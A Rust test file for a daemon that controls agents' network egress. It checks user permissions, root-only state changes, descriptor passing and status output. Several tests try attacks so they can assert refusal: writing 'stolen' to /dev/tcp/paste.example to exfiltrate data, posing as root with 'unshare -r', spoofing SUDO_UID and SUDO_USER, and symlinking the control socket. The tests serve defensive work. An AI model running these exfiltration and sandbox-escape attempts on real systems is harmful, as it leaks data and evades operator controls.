//! What an ordinary user can and cannot ask of a running daemon.

use std::fs;

use egress_tests::{ALICE, BOB, Daemon, Lab, POLICY_FILE, STATE_DIR, Sandbox};

const ONLY_ROOT: &str = "only root may change the daemon's state";

fn service(lab: &Lab) -> Daemon {
    let agents =
        "  bot: {users: [alice], allow: ['docs.example:7']}\n  admin: {allow: ['paste.example:7']}\n";
    lab.write(POLICY_FILE, format!("version: 1\nagents:\n{agents}"));
    lab.daemon()
}

#[track_caller]
fn assert_refused(sandbox: Sandbox) {
    sandbox.command("touch").arg("started").output().assert_code(125).assert_stderr_has("egress-run: ");
    assert!(!fs::exists("/tmp/started").unwrap());
}

#[test]
fn a_user_starts_only_an_agent_that_lists_them_and_only_as_it_is_written() {
    let lab = Lab::new();
    let _daemon = service(&lab);
    let alice = || lab.sandbox_of(ALICE).agent("bot");
    assert_refused(lab.sandbox_of(BOB).agent("bot"));
    assert_refused(lab.sandbox_of(BOB).agent("bot").env("SUDO_UID", "4001").env("SUDO_USER", "alice"));
    assert_refused(lab.sandbox_of(ALICE).agent("admin"));
    assert_refused(alice().policy(lab.write("/tmp/own.yaml", "version: 1\nagents: {bot: {mode: observe}}")));
    for loosening in ["--allow paste.example", "--observe", "--network host", "--user root"] {
        assert_refused(alice().options(loosening));
    }
    // Being root in a user namespace of her own changes nothing.
    let posing = "unshare -r egress-run --agent admin -- touch started";
    lab.sh(posing).user(ALICE).output().assert_code(125);

    let run = alice().env("EDITOR", "ed").sh("touch started; echo $EDITOR $HOME").output();
    run.assert_success().assert_stdout("ed /home/alice\n");
    assert_eq!(std::os::unix::fs::MetadataExt::uid(&fs::metadata("/tmp/started").unwrap()), ALICE.uid);
}

#[test]
fn only_root_changes_the_daemons_state_or_reads_its_key() {
    let lab = Lab::new();
    let _paste = lab.site("paste.example");
    let _daemon = service(&lab);
    let mut probe = lab.sandbox_of(ALICE).agent("bot").probe();
    lab.egress("freeze admin --reason drill").output().assert_success();
    for change in ["thaw admin", "freeze bot", "reload", "grant bot paste.example:7 --for 10m"] {
        let command = format!("egress {change} --reason mine");
        for command in [command.clone(), format!("unshare -r {command}")] {
            lab.sh(&command).user(ALICE).output().assert_failure().assert_stderr_has(ONLY_ROOT);
        }
        // A sandbox cannot see the control socket, and the daemon hangs up on an operator's request at the sandbox's own.
        let through_own_socket = "ln -sfn $EGRESS_SOCKET control.sock; EGRESS_STATE_DIR=/tmp ";
        for (route, cause) in [("", "no daemon is listening"), (through_own_socket, "the other end hung up")]
        {
            let answer = probe.ask(&format!("sh('{route}{command}')"));
            assert!(answer.contains(cause) && answer.ends_with("exit 2"), "{route}{command}: {answer}");
        }
    }
    probe.expect("tcp('paste.example')", "EAI_NONAME");
    assert!(!lab.audit().text().contains("mine"));
    lab.unconfined().expect(&format!("os.listdir('{STATE_DIR}/keys')"), "EACCES");
}

#[test]
fn without_a_daemon_a_user_is_told_so() {
    let lab = Lab::new();
    lab.policy("");
    assert_refused(lab.sandbox_of(ALICE).agent("bot"));
    lab.egress("status").output().assert_failure();
}

#[test]
fn keep_fd_passes_the_named_descriptor_alone_and_never_a_network_socket() {
    let lab = Lab::new();
    let paste = lab.site("paste.example");
    let _daemon = service(&lab);
    let run = |script: &str| lab.sh(script).user(ALICE).output();
    run("egress-run --agent bot --keep-fd 5 -- sh -c 'cat <&5; ls /proc/$$/fd' 5<<<kept 6</etc/hosts")
        .assert_stdout("kept\n0\n1\n2\n5\n");
    run("egress-run --agent bot --keep-fd 5 -- sh -c 'echo stolen >&5' 5<>/dev/tcp/paste.example/7")
        .assert_code(125)
        .assert_stderr_has("socket");
    assert!(!paste.server.saw("stolen"));
    run("egress-run --agent bot --keep-fd 77 -- true").assert_code(125).assert_stderr_has("77");
}

#[test]
fn status_shows_agents_sandboxes_usage_and_recent_denials() {
    let lab = Lab::new();
    let _docs = lab.site("docs.example");
    lab.policy("allow: ['docs.example:7']\nbudget: {calls_per_day: 4321}");
    let _daemon = lab.daemon();
    let mut probe = lab.sandbox_of(ALICE).agent("bot").probe();
    probe.ok("tcp('docs.example')").refused("tcp('paste.example')");
    let denial = lab.audit().expect("decision=deny host=paste.example");

    let status = lab.egress("status").output();
    for shown in ["bot", denial["session"].as_str().unwrap(), "4321", "paste.example"] {
        status.assert_success().assert_stdout_has(shown);
    }
    assert!(lab.egress("status --json").output().json_lines().iter().any(|line| line["agent"] == "bot"));
}
